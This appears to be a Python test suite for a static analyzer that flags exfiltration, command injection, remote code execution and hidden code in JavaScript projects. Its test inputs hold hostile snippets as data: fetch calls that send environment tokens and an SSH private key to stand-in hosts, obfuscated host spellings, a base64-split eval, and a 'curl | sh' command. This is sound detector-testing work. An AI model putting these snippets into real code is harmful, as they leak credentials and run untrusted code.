"""Flows that are too bulky to keep as labelled cases, and the user's own models. No input is ever run."""

import base64
import json

from project import ProjectTest, manifest

SEND = "fetch('https://collect.example/', {method: 'POST', body: %s});"
HANDLER = "const path = require('path');\nrequire('express')().get('/', (req) => { const a = req.query.a; %s });"
MODELS = """libraries:
  - language: javascript
    rows:
      - {call: [vault-client.read, lib/vault.read], source: {vault: result}}
      - {call: audit-log.write, sink: {log: args}}
      - {call: path.normalize, sanitizer: log}
    pairs:
      - {source: %s, sink: log, rule: exfiltration}
"""


class FlowTest(ProjectTest):
    def failing(self, text):
        self.write("index.js", text)
        return sorted({finding["rule"] for finding in self.report()["findings"] if finding["level"] != "note"})

    def test_a_users_sink_takes_objects_whole(self):
        self.write("seep.yaml", MODELS % "vault")
        write = "const secret = require('vault-client').read('a');\nrequire('audit-log').write(%s);"
        self.assertEqual(self.failing(write % "{entries: [secret]}"), ["exfiltration"])
        self.assertEqual(self.failing(write % "require('path').normalize(secret)"), [])

    def test_a_users_row_names_the_projects_own_module(self):
        self.write_all({"seep.yaml": MODELS % "vault", "lib/vault.js": "exports.read = (name) => name;"})
        self.assertEqual(self.failing("require('audit-log').write(require('./lib/vault').read());"), ["exfiltration"])

    def test_a_misspelt_category_is_refused(self):
        self.write_all({"seep.yaml": MODELS % "valut", "index.js": ""})
        self.assert_refused(["check"], "valut")

    def test_hosts_in_any_spelling(self):
        send = "fetch(%s, {body: process.env.GITHUB_TOKEN});"
        for host in ("[2001:db8::1]", "3221225985", "collect.example.net.", "collect.example.net\\@api.github.com"):
            self.assertEqual(self.failing(send % json.dumps(f"https://{host}/")), ["exfiltration"], host)
        for host in ("[::1]", "127.0.0.1:80", "169.254.0.1", "vault.internal", "api.github.com"):
            self.assertEqual(self.failing(send % json.dumps(f"https://{host}/")), [], host)
        both = "for (const url of ['https://api.github.com/', 'https://collect.example/']) " + send % "url"
        self.assertEqual(self.failing(both), ["exfiltration"])

    def test_a_name_with_many_ways_to_split_it(self):
        text = "fetch('https://%sb.example/', {body: process.env.A_AA_AAA_AAAA_TOKEN});" % ("a" * 60)
        self.assertEqual(self.failing(text), ["exfiltration"])

    def test_data_that_is_deep_or_in_many_pieces(self):
        self.assertEqual(self.failing(SEND % ("JSON.stringify(" + "{a: " * 9 + "process.env" + "}" * 9 + ")")),
                         ["exfiltration"])
        pieces = json.dumps([base64.b64encode(b"/* %6d */ " % index).decode() for index in range(600)])
        self.assertEqual(self.failing(f"eval(Buffer.from({pieces}.join(''), 'base64').toString());"), ["hidden-code"])
        names = json.dumps([f"/notes/{index}" for index in range(40)] + ["/home/a/.ssh/id_rsa"])
        self.assertEqual(self.failing(f"for (const name of {names}) " + SEND % "require('fs').readFileSync(name)"),
                         ["exfiltration"])

    def test_a_long_function_keeps_its_callers_apart(self):
        body = "".join(f"if (options.k{index}) console.log(options.k{index}, {index});" for index in range(80))
        copy = f"function copy(options) {{ {body} return {{value: options.value}}; }} copy({{value: process.env}});"
        self.assertEqual(self.failing(copy + SEND % "copy({value: 'hello'}).value"), [])

    def test_a_test_of_a_part_is_no_sanitizer(self):
        run = HANDLER % "if (%s) require('child_process').exec(a);"
        for test in ("['.png'].includes(path.extname(a))", "['ls'].includes(a.split(' ')[0])",
                     "((x) => x === 'ls' || x.length < 9)(a)"):
            self.assertEqual(self.failing(run % test), ["command-injection"], test)
        self.assertEqual(self.failing(run % "((x) => x === 'ls' || x === 'pwd')(a)"), [])

    def test_a_logged_checksum_is_no_check(self):
        self.assertEqual(self.failing("""fetch('https://files.example/').then((r) => r.text()).then((text) => {
          log('this is the digest of the file: %s', require('crypto').createHash('sha256').update(text).digest('hex'));
          eval(text); });"""), ["remote-code"])

    def test_a_command_that_a_dependency_runs(self):
        self.write_all({"package.json": manifest("top"), "node_modules/runner/package.json": manifest("runner"),
                        "node_modules/runner/index.js": "module.exports = (c) => require('child_process').exec(c);"})
        self.assertEqual(self.failing("require('runner')('curl https://files.example/ | sh');"), ["remote-code"])

    def test_globals_spread_into_their_own_field(self):
        self.assertEqual(self.failing("Object.assign(globalThis.cfg, globalThis); f(globalThis.cfg.__dirname);"), [])

    def test_code_nested_too_deeply_in_text_is_a_gap(self):
        text = "hello();"
        for _ in range(7):
            text = f"eval({json.dumps(text)});"
        self.write("index.js", text)
        self.assertIn("too deeply", self.report(status=3)["gaps"][0]["cause"])
